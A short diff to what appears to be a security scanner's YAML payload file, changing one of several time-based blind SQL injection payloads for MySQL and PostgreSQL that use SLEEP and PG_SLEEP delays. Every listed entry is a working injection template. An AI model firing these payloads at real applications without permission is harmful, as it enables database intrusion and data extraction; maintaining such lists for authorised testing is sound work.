@@ -40,7 +40,7 @@ unions:
 delays:
   - {name: mysql-number, pattern: 'VALUE-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-0', needs: [number], unread: true, from: standard}
   - {name: postgres-number, pattern: 'VALUE-(Select(0)FROM PG_SLEEP(SECONDS))-0', needs: [number], unread: true, from: standard}
-  - {name: mysql-string, pattern: "VALUE'-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-'", when: [no-unread], from: standard}
+  - {name: mysql-string, pattern: "VALUE'-(Select(a-NULL)FROM(Select(SLEEP(SECONDS))a)a)-'", when: [no-unread], from: standard}
   - {name: mysql-any-quote, needs: [unread], unread: true, from: standard,
      pattern: "VALUE'-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-'\"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-\""}
   - {name: postgres-string, pattern: "VALUE'||(Select(PG_SLEEP(SECONDS)::TEXT))||'", unread: true, from: standard}
